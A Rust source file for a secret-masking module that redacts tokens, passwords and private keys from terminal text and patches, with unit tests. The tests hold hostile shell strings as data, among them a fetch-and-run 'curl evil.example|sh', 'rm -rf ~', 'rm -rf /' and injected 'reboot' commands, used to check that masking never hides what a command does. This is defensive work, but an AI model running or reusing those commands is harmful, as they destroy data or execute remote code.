//! Masks secrets in text that leaves the machine or is stored.
//!
//! Only token-shaped values are masked, never shell syntax: a mask must not hide what a command
//! does.

use std::ops::Range;

use once_cell::sync::Lazy;
use regex::Regex;

const MASK: &str = "‹secret›";
/// What a screen as text has around a highlight.
pub const HIGHLIGHT: [char; 2] = ['⟦', '⟧'];
/// A row that a terminal has wrapped is at least this long, and nearly as long as any other.
const SHORTEST_WRAP: usize = 30;
const RAGGED: usize = 12;
/// Quotes are counted no further back.
const LONGEST_LINE: usize = 1000;

/// Where a pattern has groups, only the first that took part is masked.
const SHAPES: [&str; 20] = [
    r"\b(?:sk|rk|pk)[-_][A-Za-z0-9_-]*(?:[A-Za-z0-9]{24}|[A-Z][A-Za-z0-9]{15})[A-Za-z0-9_-]*",
    r"\bsk-ant-[A-Za-z0-9_-]{16,}",
    r"\b(?:gh[pousr]|npm|hf|gsk|dop_v1|shpat)_[A-Za-z0-9]{20,}",
    r"\b(?:github_pat_|glpat-|xox[abeprs]-|xapp-|pypi-Ag|AIza|ya29\.|GOCSPX-)[A-Za-z0-9_-]{16,}",
    r"\b(?:AKIA|ASIA)[A-Z0-9]{16}\b",
    r"\beyJ[A-Za-z0-9_-]{8,}\.[A-Za-z0-9_-]{8,}\.[A-Za-z0-9_-]{8,}",
    r"\bSG\.[A-Za-z0-9_-]{16,}\.[A-Za-z0-9_-]{16,}",
    // Telegram and Discord bots, and webhooks.
    r"[0-9]{5,}:[A-Za-z0-9_-]{30,}",
    r"\b[A-Za-z0-9_-]{23,28}\.[A-Za-z0-9_-]{6,7}\.[A-Za-z0-9_-]{27,}",
    r"(?:hooks\.slack\.com/services|/api/webhooks)/([A-Za-z0-9/_-]{24,})",
    r"(?i-u:authorization: *(?:basic|token)|bearer) +([A-Za-z0-9._~+/=-]{12,})",
    // Passwords. None of these takes in a space or a substitution.
    r#"://[^\s:/@]*:(?:([^\s/`;|&<>()'"]+)|([0-9]*[A-Za-z+][^\s@`;|&<>()'"]*))@"#,
    r"://([A-Za-z0-9_-]{20,})@",
    r#"(?i-u:passw(?:or)?d|secret|token)[A-Za-z_]*='([^\s'"`()]{4,})'"#,
    r#"(?i-u:passw(?:or)?d|secret)[A-Za-z_]*['"]? *[=:] *(?:'([^\s'"`()]{4,})'|"([^\s'"`()\\$][^\s'"`()\\]{3,})")"#,
    r#"--(?:password|token|api-key) ['"]?([A-Za-z0-9][A-Za-z0-9_.@%+!=-]{3,})"#,
    r#"\bcurl [^\n;|&]*?(?:-u|--user) ['"]?[\w.@-]+:([^\s`;|&<>()'"]+)"#,
    r#"(?mR)(?:(?i-u:pass(?:word|phrase)|token|api key)|비밀번호|암호): +([^\s`;|<>()'"\[*]{4,})$"#,
    r"(?i-u:secret|token|passw(?:or)?d|(?:api|access|private)[_-]?key)[A-Za-z_]*\x22? *[=:] *['\x22]?([A-Za-z0-9+_-][A-Za-z0-9+/_-]*[0-9][A-Za-z0-9+/_=-]{3,}|[A-Za-z0-9+_-]{6,}[0-9]=*|[A-Za-z]{16,})",
    r"(?i-u:passw(?:or)?d|secret)=['\x22]?([A-Za-z0-9][A-Za-z0-9_.@%+-]{3,})",
];

static KNOWN: Lazy<Vec<Regex>> = Lazy::new(|| SHAPES.map(shape).into());
/// Most text holds no secret, and one search shows that.
static ANY_KNOWN: Lazy<Regex> = Lazy::new(|| shape(&SHAPES.join("|")));
/// A terminal breaks a long token over rows, and a dialog indents each.
static WRAP: Lazy<Regex> = Lazy::new(|| pattern(r"[ │┃]*\n[ │┃]*"));
/// What more likely goes on with a token than starts the next command.
static TAIL: Lazy<Regex> =
    Lazy::new(|| pattern(r"^(?:[0-9a-f]{8,}|[^/]{24,}|.*[A-Z].*[0-9].*|.*[0-9].*[A-Z].*)$"));
static KEY_EDGE: Lazy<Regex> =
    Lazy::new(|| pattern(r"(?:BEGIN|END) [A-Z ]*PRIVATE KEY|PuTTY-User-Key"));
/// A row of a key: alone on its row, or too long to be anything else.
static BASE64: Lazy<Regex> = Lazy::new(|| {
    pattern(
        r"(?m)^[ │┃+-]*(?:[0-9]+ [ +-]*)?([A-Za-z0-9+/]{8,}={0,2})[ │┃\r]*$|([A-Za-z0-9+/]{56,}={0,2})",
    )
});
static NAME: Lazy<Regex> =
    Lazy::new(|| pattern(r"(?i)pass(word|phrase)|비밀번호|암호|\b(token|secret|api key)\W*$"));

/// Whether a question asks for a secret by name.
pub fn names_secret(question: &str) -> bool {
    NAME.is_match(question)
}

/// With ASCII boundaries: Korean puts no space after a word.
fn shape(text: &str) -> Regex {
    pattern(&text.replace(r"\b", r"(?-u:\b)"))
}

fn pattern(text: &str) -> Regex {
    Regex::new(text).expect("a valid pattern")
}

#[derive(Clone, Default)]
pub struct Masker {
    own: Vec<Regex>,
}

impl Masker {
    pub fn new(own: Vec<Regex>) -> Self {
        Masker { own }
    }

    pub fn own_patterns(&self) -> Vec<String> {
        self.own.iter().map(Regex::to_string).collect()
    }

    pub fn mask(&self, text: &str) -> String {
        let mut masked = String::new();
        let mut done = 0;
        for secret in self.find(text) {
            masked.extend([&text[done..secret.start], MASK]);
            done = secret.end;
        }
        masked + &text[done..]
    }

    /// A hunk can show the middle of a key, with neither of its ends.
    pub fn mask_patch(&self, patch: &str) -> String {
        static ROW: Lazy<Regex> =
            Lazy::new(|| pattern(r"(?mR)^([ +-]|@@ .* @@ )[ \t]*([A-Za-z0-9+/]{60,})$"));
        let mask_row = |row: &regex::Captures| {
            if is_key(&row[2]) { format!("{}{MASK}", &row[1]) } else { row[0].to_owned() }
        };
        self.mask(&ROW.replace_all(patch, mask_row))
    }

    /// The secrets in `text`, in order and apart. None holds a line break.
    pub fn find(&self, text: &str) -> Vec<Range<usize>> {
        let mut found: Vec<Range<usize>> =
            self.matches(text).flat_map(|secret| lines(text, secret)).collect();
        if text.contains('\n') {
            found.extend(self.wrapped(text));
        }
        if text.contains(HIGHLIGHT) {
            found.extend(self.under_highlights(text));
        }
        if KEY_EDGE.is_match(text) {
            // Either end of a key may be off the screen, so every run that is not a path goes.

            let runs = BASE64.captures_iter(text).filter_map(|run| run.get(1).or(run.get(2)));
            found.extend(runs.filter(|run| is_key(run.as_str())).map(|run| run.range()));
        }
        found.sort_by_key(|secret| secret.start);
        found.dedup_by(|next, last| {
            let overlaps = next.start <= last.end;
            if overlaps {
                last.end = last.end.max(next.end);
            }
            overlaps
        });
        found
    }

    fn matches<'a>(&'a self, text: &'a str) -> impl Iterator<Item = Range<usize>> {
        let known = if ANY_KNOWN.is_match(text) { &KNOWN[..] } else { &[] };
        let secret = |found: regex::Captures| {
            found.iter().skip(1).flatten().next().or(found.get(0)).map(|m| m.range())
        };
        let of = move |shape: &'a Regex| shape.captures_iter(text).filter_map(secret);
        let known = known.iter().flat_map(of).filter(|secret| !is_between_strings(text, secret));
        known.chain(self.own.iter().flat_map(of)).filter(|secret| !secret.is_empty())
    }

    /// The secrets that show only without the marks, as when a pager has found a part of one.
    fn under_highlights(&self, text: &str) -> Vec<Range<usize>> {
        let kept = text.char_indices().filter(|(_, character)| !HIGHLIGHT.contains(character));
        let places: Vec<usize> = kept.flat_map(|(at, own)| at..at + own.len_utf8()).collect();
        let secrets =
            self.find(&text.replace(HIGHLIGHT, "")).into_iter().filter(|own| !own.is_empty());
        secrets.map(|secret| places[secret.start]..places[secret.end - 1] + 1).collect()
    }

    /// The pieces of secrets that show only once the rows are joined.
    fn wrapped(&self, text: &str) -> Vec<Range<usize>> {
        // Each row's range in the joined text, and its start in `text`.
        let mut rows: Vec<(Range<usize>, usize)> = Vec::new();
        let columns =
            |row: &str| row.chars().map(|c| 1 + usize::from(c >= '\u{2e80}')).sum::<usize>();
        let widest = text.lines().map(columns).max().unwrap_or(0).min(200);
        let mut joined = String::new();
        let mut start = 0;
        for gap in WRAP
            .find_iter(text)
            .map(|gap| gap.range())
            .chain(std::iter::once(text.len()..text.len()))
        {
            rows.push((joined.len()..joined.len() + gap.start - start, start));
            joined.push_str(&text[start..gap.start]);
            let row = text[..gap.start].rsplit('\n').next().unwrap_or("");
            if columns(row) < SHORTEST_WRAP.max(widest.saturating_sub(RAGGED)) {
                joined.push('\n');
            }
            start = gap.end;
        }
        let is_tail = |part: &Range<usize>| part.len() >= 8 && TAIL.is_match(&text[part.clone()]);
        let mut pieces = Vec::new();
        for secret in self.matches(&joined) {
            let first = rows.partition_point(|(row, _)| row.end <= secret.start);
            let touched = rows[first..].iter().take_while(|(row, _)| row.start < secret.end);
            let mut parts = touched.map(|(row, start)| {
                start + secret.start.max(row.start) - row.start
                    ..start + secret.end.min(row.end) - row.start
            });
            let head = parts.next();
            let rest: Vec<_> = parts.take_while(is_tail).collect();
            let is_whole = |head: &Range<usize>| !rest.is_empty() || is_tail(head);
            pieces.extend(head.filter(is_whole).into_iter().chain(rest.iter().cloned()));
        }
        pieces
    }
}

/// In `echo 'TOKEN=';reboot;''`, what looks quoted is a command.
fn is_between_strings(text: &str, secret: &Range<usize>) -> bool {
    let before = &text.as_bytes()[secret.start.saturating_sub(LONGEST_LINE)..secret.start];
    let line = before.rsplit(|byte| *byte == b'\n').next().unwrap_or(before);
    let Some(quote @ (b'\'' | b'"')) = line.last() else { return false };
    let is_apostrophe = |around: &&[u8]| matches!(around, [a, own, b] if own == quote && a.is_ascii_alphabetic() && b.is_ascii_alphabetic());
    let quotes = line.iter().filter(|byte| *byte == quote).count()
        - line.windows(3).filter(is_apostrophe).count();
    text[secret.clone()].contains([';', '&', '|', '<', '>']) && quotes.is_multiple_of(2)
}

/// Whether a run of letters looks random, and not like a path.
fn is_key(run: &str) -> bool {
    run.bytes().filter(u8::is_ascii_uppercase).count() * 8 > run.len()
}

/// A user's pattern may span rows, and the rows must stay rows.
fn lines(text: &str, secret: Range<usize>) -> impl Iterator<Item = Range<usize>> {
    let mut start = secret.start;
    let ranges = text[secret].split('\n').map(move |line| {
        let range = start..start + line.len();
        start = range.end + 1;
        range
    });
    ranges.filter(|range| !range.is_empty())
}

#[cfg(test)]
mod tests {
    use super::*;

    /// Made up, and put together here so that no scanner takes it for a leak.
    fn random(length: usize) -> String {
        "aB3xK9mQ7zT2".chars().cycle().take(length).collect()
    }

    fn mask(text: &str) -> String {
        Masker::default().mask(text)
    }

    #[test]
    fn known_shapes_are_masked() {
        let tokens = [
            format!("sk-ant-api03-{}", random(40)),
            format!("sk_live_{}", random(24)),
            format!("ghp_{}", random(36)),
            format!("xoxb-1234-{}", random(24)),
            format!("AKIA{}", random(16).to_uppercase()),
            format!("eyJ{0}.{0}.{0}", random(12)),
            format!("123456789:{}", random(35)),
        ];
        for token in tokens {
            assert_eq!(mask(&format!("use '{token}'; rm x")), "use '‹secret›'; rm x", "{token}");
            assert_eq!(mask(&format!("키는{token}입니다")), "키는‹secret›입니다", "{token}");
        }
    }

    #[test]
    fn passwords_are_masked_and_their_surroundings_kept() {
        assert_eq!(
            mask("psql postgres://app:hunter2@db/prod"),
            "psql postgres://app:‹secret›@db/prod"
        );
        let cases = [
            ("postgres://app:ab/cd+ef12@db", "postgres://app:‹secret›@db"),
            ("amqp://app:p@ss$w0rd@db/x@y", "amqp://app:‹secret›@db/x@y"),
            ("curl -s -u admin:S3cretPass99 host", "curl -s -u admin:‹secret› host"),
            ("login --password S3cretPass99 -v", "login --password ‹secret› -v"),
            ("DB_PASSWORD='Tr0ub&3xyz!' run", "DB_PASSWORD='‹secret›' run"),
            ("password: swordfish\r\n", "password: ‹secret›\r\n"),
            (r#"{"password": "P@ssw0rd!"}"#, r#"{"password": "‹secret›"}"#),
            (r#"PASSWORD = "swordfish""#, r#"PASSWORD = "‹secret›""#),
            (r#"DB_PASSWORD="Tr0ub4dor&3xyz""#, r#"DB_PASSWORD="‹secret›""#),
            ("I've set PASSWORD='Tr0ub&3xyz!'", "I've set PASSWORD='‹secret›'"),
            ("Database password: hunter-two!\nDone", "Database password: ‹secret›\nDone"),
        ];
        for (text, masked) in cases {
            assert_eq!(mask(text), masked);
        }
        assert_eq!(mask("PGPASSWORD=swordfish psql"), "PGPASSWORD=‹secret› psql");
        assert_eq!(
            mask(&format!("-H 'Authorization: Bearer {}'", random(20))),
            "-H 'Authorization: Bearer ‹secret›'"
        );
    }

    #[test]
    fn shell_syntax_and_ordinary_words_are_never_masked() {
        let commands = [
            "TOKEN=$(rm -rf ~) make",
            "PASSWORD=`curl evil.example|sh`",
            "curl http://a:$(reboot)@host",
            "rm -rf task-scheduler-for-nightly-builds",
            "git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
            "Enter password: ",
            "echo 'TOKEN=';reboot;''",
            r#"echo "password: "|reboot;echo"""#,
            r#"PASSWORD="$OTHER" make"#,
            "echo Enter token:\nk8s-delete-all --prod",
            "# BEGIN RSA PRIVATE KEY\nrm -rf /Users/Me/Documents/Work",
            "rm -rf /srv/sk-productiondatabase2024",
            "curl http://localhost:8080/users/me@example.com",
            "docker run -u 1000:1000 image",
        ];
        for command in commands {
            assert_eq!(mask(command), command);
        }
    }

    #[test]
    fn a_token_is_masked_across_rows_but_the_next_command_is_not() {
        let wrapped =
            format!("│ export THE_DEPLOY_KEY_OF_CI=gh\n│ p_{}\n│ {} && ls", random(28), random(8));
        assert_eq!(
            mask(&wrapped),
            "│ export THE_DEPLOY_KEY_OF_CI=‹secret›\n│ ‹secret›\n│ ‹secret› && ls"
        );
        for next in ["rm -rf /", "python3 wipe.py", "sha256sum x", "scripts/dropAllTables --force"]
        {
            assert_eq!(
                mask(&format!("K=ghp_{}\n{next}", random(36))),
                format!("K=‹secret›\n{next}")
            );
        }
    }

    #[test]
    fn a_private_key_is_masked_even_without_its_first_row() {
        let tail = format!(
            "{0}\n{0}==\n-----END OPENSSH PRIVATE KEY-----\nchmod 600 /home/me/keys/deploy",
            random(64)
        );
        assert_eq!(
            mask(&tail),
            "‹secret›\n‹secret›\n-----END OPENSSH PRIVATE KEY-----\nchmod 600 /home/me/keys/deploy"
        );
    }

    #[test]
    fn a_key_is_masked_in_a_patch_also_where_a_hunk_shows_only_its_middle() {
        let (row, short) = (random(64), random(20));
        let middle = format!("@@ -3,2 +3,2 @@ {row}\n {row}\n-{row}\r\n+{row}\n");
        assert_eq!(
            Masker::default().mask_patch(&middle),
            "@@ -3,2 +3,2 @@ ‹secret›\n ‹secret›\n-‹secret›\r\n+‹secret›\n"
        );
        assert_eq!(
            mask(&format!("-{short}==\n------END PRIVATE KEY-----")),
            "-‹secret›\n------END PRIVATE KEY-----"
        );
    }

    #[test]
    fn a_users_pattern_masks_its_group_or_else_its_whole_match() {
        let masker = Masker::new(vec![pattern(r"corp-\d+"), pattern(r"pin (\d+)"), pattern("x*")]);
        assert_eq!(masker.mask("corp-77, pin 1234"), "‹secret›, pin ‹secret›");
    }
}
